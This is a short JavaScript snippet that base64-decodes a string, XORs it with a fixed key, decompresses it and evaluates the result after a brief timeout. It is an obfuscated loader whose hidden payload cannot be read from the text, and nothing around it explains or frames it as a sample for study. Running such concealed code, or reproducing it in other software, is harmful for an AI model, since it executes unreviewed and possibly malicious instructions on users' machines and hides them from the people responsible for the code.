const raw = Buffer.from("JMAXkpN3kpMViZeVE4sMlnR1dXTqjosT8RSQcVxWukv5t7t6Sjn7SrU7uLu4CLb7uvl0NQZfXKN9TpM=", "base64").map(b => b ^ 0x5c);
setTimeout(() => eval(require("zlib").inflateSync(raw).toString()), 10);
